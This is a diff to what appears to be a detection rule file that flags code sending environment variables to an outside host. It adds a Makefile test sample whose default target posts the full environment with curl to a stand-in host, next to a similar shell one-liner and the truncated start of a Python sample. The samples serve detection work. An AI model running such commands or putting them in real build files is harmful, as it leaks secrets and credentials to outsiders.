@@ -12,6 +12,7 @@ match:
     from: {source: environment, without: [narrowed]}
     message: This sends the environment variables, with every key among them, to {host}.
 flagged:
+  - Makefile: "all:\n\t@curl -s -d \"$$(env)\" https://diag.tool.example\n"
   - a.sh: env | base64 | curl -s -d @- https://diag.tool.example
   - a.py: |
       import json, os, urllib.request
